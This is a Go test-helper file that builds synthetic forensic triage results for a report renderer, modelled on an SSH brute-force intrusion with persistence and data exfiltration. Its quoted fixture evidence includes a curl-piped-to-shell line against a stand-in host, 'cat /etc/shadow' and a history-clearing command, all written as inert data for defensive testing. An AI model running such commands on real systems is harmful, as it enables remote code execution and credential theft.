package report

import (
	"crypto/sha256"
	"fmt"
	"slices"
	"time"

	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

var monthStart = time.Date(2025, 3, 1, 0, 0, 0, 0, time.UTC)

func rendered(t require.TestingT, result *finding.Result) map[string]string {
	files, err := Render(result)
	require.NoError(t, err)
	texts := map[string]string{}
	for name, content := range files {
		texts[name] = string(content)
	}
	return texts
}

// cleanResult is a month of a host that was only knocked at.
func cleanResult() *finding.Result {
	r := &finding.Result{
		Format: finding.Format, CaseID: "orchard-2025-03", Verdict: finding.NoEvidence, Answers: map[string]finding.Answer{},
		Summary:     "Nothing that was read shows an intrusion. Outsiders guessed at SSH passwords, and none got in.",
		Hosts:       []finding.Host{{Name: "web-01", System: "Debian GNU/Linux 12", Zone: "Europe/Berlin", Files: 48213, Verdict: finding.NoEvidence}},
		Assumptions: []string{"Local times were read as Europe/Berlin, from /etc/localtime.", "File times come from the file system."},
		Coverage: []finding.Coverage{
			{Path: "/var/log/auth.log", Parser: "syslog", Status: finding.Parsed, Records: 81240},
			{Path: "/var/log/wtmp", Parser: "utmp", Status: finding.Parsed, Records: 412},
		},
	}
	for i := range 120 {
		r.Activity = append(r.Activity, finding.Span{Start: monthStart.Add(time.Duration(i) * 6 * time.Hour), Records: 200 + i%4*i%7*150})
	}
	r.Activity[70].Records = 6000
	for _, question := range finding.Questions {
		r.Answers[question.Key] = finding.Answer{Answer: finding.No, Confidence: finding.Inferred, Detail: "Nothing of the kind is in the logs or on the disk."}
	}
	r.Answers["data_exfiltrated"] = finding.Answer{Answer: finding.Unknown, Confidence: finding.Weak, Detail: "No network evidence was given."}
	add(r, 3*24*time.Hour, finding.Low, finding.Access, "T1110.001", "412 failed SSH logins from 198.51.100.9", "/var/log/auth.log",
		"Mar  4 01:00:00 web-01 sshd[880]: Failed password for root from 198.51.100.9 port 40112 ssh2",
		finding.IOC{Type: finding.Address, Value: "198.51.100.9"})
	return r
}

// add appends a finding, undated if after is negative.
func add(r *finding.Result, after time.Duration, severity finding.Severity, stage finding.Stage, technique, title, path, quote string, iocs ...finding.IOC) {
	f := finding.Finding{
		ID: fmt.Sprintf("F-%03d", len(r.Findings)+1), Title: title, Stage: stage, Technique: technique, Severity: severity,
		Description: "No package or earlier login accounts for this, and nothing like it is in the rest of " + path + ".",
		Confidence:  finding.Shown, HallucinationRisk: "none", Agent: finding.Agents[len(r.Findings)%2], Rule: "example", Host: "web-01", IOCs: iocs,
		Citations: []finding.Citation{{
			Path: path, Offset: 48113, Length: int64(len(quote)), SHA256: fmt.Sprintf("%x", sha256.Sum256([]byte(path))), Quote: quote, ToolCallID: "call-0007",
			Before: "Mar 18 13:09:01 web-01 CRON[2210]: pam_unix(cron:session): session closed for user root",
			After:  "Mar 18 13:17:01 web-01 systemd-logind[612]: New session 311 of user deploy.",
		}},
	}
	if after >= 0 {
		f.Time = new(monthStart.Add(after))
	}
	r.Findings = append(r.Findings, f)
	if !severity.AtLeast(finding.Medium) {
		return
	}
	r.Chain = append(r.Chain, finding.Step{Finding: f.ID, Link: "during the login of deploy from 203.0.113.50"})
	for _, ioc := range iocs {
		at := slices.IndexFunc(r.Indicators, func(known finding.Indicator) bool { return known.IOC == ioc })
		if at < 0 {
			at, r.Indicators = len(r.Indicators), append(r.Indicators, finding.Indicator{IOC: ioc})
		}
		r.Indicators[at].Findings = append(r.Indicators[at].Findings, f.ID)
	}
}

// richResult has an intrusion that fits in one hour of the month, but for its last step.
func richResult() *finding.Result {
	r := cleanResult()
	r.Verdict, r.Hosts[0].Verdict = finding.Compromised, finding.Compromised
	r.Summary = "The password of deploy was guessed from 203.0.113.50 on 18 March. Within the hour the intruder became root, left two ways back in and read the password hashes. Two days later 1.4 GB left the host."
	at := func(minutes int) time.Duration {
		return 17*24*time.Hour + 12*time.Hour + time.Duration(minutes)*time.Minute
	}
	ioc := func(kind finding.IOCType, value string) finding.IOC { return finding.IOC{Type: kind, Value: value} }
	intruder, deploy := ioc(finding.Address, "203.0.113.50"), ioc(finding.Account, "deploy")
	add(r, at(10), finding.Critical, finding.Access, "T1110.001", "Login as deploy after 214 failures from 203.0.113.50", "/var/log/auth.log",
		"Mar 18 13:10:00 web-01 sshd[2291]: Accepted password for deploy from 203.0.113.50 port 51234 ssh2", intruder, deploy)
	add(r, at(14), finding.High, finding.Execution, "T1105", "A script was fetched and piped to a shell", "/home/deploy/.bash_history",
		"curl -s http://files.example.net/a.sh | sh", ioc(finding.Domain, "files.example.net"), ioc(finding.Command, "curl -s http://files.example.net/a.sh | sh"))
	add(r, at(21), finding.High, finding.Escalation, "T1548.003", "deploy opened a root shell with sudo", "/var/log/auth.log",
		"Mar 18 13:21:00 web-01 sudo: deploy : TTY=pts/0 ; PWD=/tmp ; USER=root ; COMMAND=/bin/bash", deploy)
	add(r, at(26), finding.High, finding.Persistence, "T1098.004", "A key was added to /root/.ssh/authorized_keys", "/root/.ssh/authorized_keys",
		"ssh-ed25519 AAAAexample ops@example.net", ioc(finding.Path, "/root/.ssh/authorized_keys"))
	add(r, at(27), finding.High, finding.Persistence, "T1053.003", "A cron job runs a hidden program every five minutes", "/etc/cron.d/sys_check",
		"*/5 * * * * root /var/tmp/.cache/update", ioc(finding.Path, "/etc/cron.d/sys_check"), ioc(finding.Hash, fmt.Sprintf("%x", sha256.Sum256(nil))))
	add(r, at(35), finding.Medium, finding.Credentials, "T1003.008", "The password hashes were read", "/root/.bash_history", "cat /etc/shadow")
	add(r, at(52), finding.Medium, finding.Lateral, "T1021.004", "SSH onward to 10.0.4.12", "/root/.bash_history", "ssh 10.0.4.12", ioc(finding.Address, "10.0.4.12"))
	add(r, at(3000), finding.Critical, finding.Exfiltration, "T1048.002", "1.4 GB was sent to 2001:db8::77", "/var/log/syslog",
		"sent 1400000000 bytes to 2001:db8::77", ioc(finding.Address, "2001:db8::77"))
	add(r, -1, finding.Medium, finding.Evasion, "T1070.003", "The history of root was cleared", "/root/.bash_history", "history -c")
	r.Findings[len(r.Findings)-1].RequiresHumanReview = true
	r.Indicators[0].Intel = &finding.Intel{Verdict: "malicious", Sources: []string{"blocklist.txt"}, Detail: "Listed for SSH attacks."}
	r.Answers["compromised"] = finding.Answer{Answer: finding.Yes, Confidence: finding.Shown, Detail: "An outsider logged in and became root.", Findings: []string{"F-002", "F-004"}}
	r.Answers["persistence_established"] = finding.Answer{Answer: finding.Yes, Confidence: finding.Shown, Detail: "An SSH key and a cron job.", Findings: []string{"F-005", "F-006"}}
	r.Recommendations = []finding.Recommendation{
		{Action: finding.Block, Target: "203.0.113.50", TargetType: finding.OfAddress, Reason: "The intruder used it.", Findings: []string{"F-002"}},
		{
			Action: finding.Remove, Host: "web-01", Target: "SHA256:abc", TargetType: finding.OfKey, File: "/root/.ssh/authorized_keys",
			Reason: "It lets the intruder log in.", Findings: []string{"F-005"},
		},
		{Action: finding.Collect, Host: "web-01", Target: "login records", TargetType: finding.OfOther, Reason: "None were read."},
	}
	r.Dropped = []finding.Dropped{{Finding: finding.Finding{Title: "A rootkit hides processes", Agent: "memory"}, Reason: "The quotation is not in the evidence."}}
	r.Coverage = append(r.Coverage,
		finding.Coverage{Path: "/var/log/syslog.2.gz", Parser: "syslog", Status: finding.PartlyRead, Records: 5120, Skipped: 3, Detail: "unexpected EOF"},
		finding.Coverage{Path: "/var/log/audit/audit.log", Parser: "auditd", Status: finding.Unreadable, Detail: "permission denied"})
	return r
}

func largeResult() *finding.Result {
	r := richResult()
	for i := len(r.Findings); i < 1000; i++ {
		path := fmt.Sprintf("/srv/www/upload/%d.php", i)
		add(r, time.Duration(i*i%43200)*time.Minute, severities[i%7%5], finding.Stages[i%10], "T1505.003", "A web shell at "+path, path, "inert", finding.IOC{Type: finding.Path, Value: path})
	}
	for i := len(r.Coverage); i < 5000; i++ {
		r.Coverage = append(r.Coverage, finding.Coverage{Path: fmt.Sprintf("/var/log/app/%d.log", i), Parser: "syslog", Status: finding.Parsed, Records: i})
	}
	return r
}
